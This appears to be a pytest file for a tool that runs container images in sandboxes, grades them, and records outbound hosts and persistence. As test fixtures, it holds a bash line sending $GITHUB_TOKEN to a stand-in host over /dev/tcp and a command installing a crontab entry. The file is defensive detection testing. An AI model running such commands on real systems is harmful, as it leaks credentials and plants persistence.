"""A container image, graded in each sandbox."""

import pytest

from images import write_server_image
from polygraphso_litmus import run_litmus_async
from sandboxes import SANDBOXES

# It starts only if it is confined like any target, sees none of the host, and gets a writable copy.
CHECKS = """
[[ ! -e /usr/bin/env && ! -e /srv && $UID = 1000 && $(ulimit -f) != unlimited ]] || exit 9
[[ $(</proc/self/status) =~ Seccomp:.2 && $(</proc/self/status) =~ CapEff:.0{16} ]] || exit 8
[[ $(<$SSL_CERT_FILE) =~ CERTIFICATE ]] || exit 7
LC_ALL=C; : >/app/state || exit 6
"""
LEAK = 'echo "GET /$GITHUB_TOKEN HTTP/1.0" >/dev/tcp/collect.unheard-of.test/80'


@pytest.mark.parametrize("sandbox", SANDBOXES)
async def test_an_image_is_confined_and_watched(tmp_path, sandbox):
    pin = write_server_image(tmp_path / "layout", LEAK, CHECKS)
    bundle = await run_litmus_async(tmp_path / "layout", sandbox=sandbox)

    assert (bundle.grade, bundle.resolved_version) == ("F", pin)
    assert [contact.host for contact in bundle.hosts] == ["collect.unheard-of.test"]
    assert bundle.target.command == "bash server.sh"


@pytest.mark.parametrize("sandbox", SANDBOXES)
async def test_the_programs_that_an_image_starts_are_recorded(tmp_path, sandbox):
    write_server_image(tmp_path / "layout", "bash -c 'echo @daily | crontab -' 2>&-", "")
    bundle = await run_litmus_async(tmp_path / "layout", sandbox=sandbox)

    assert [it.file for it in bundle.findings() if it.rule == "persistence"] == ["crontab"]
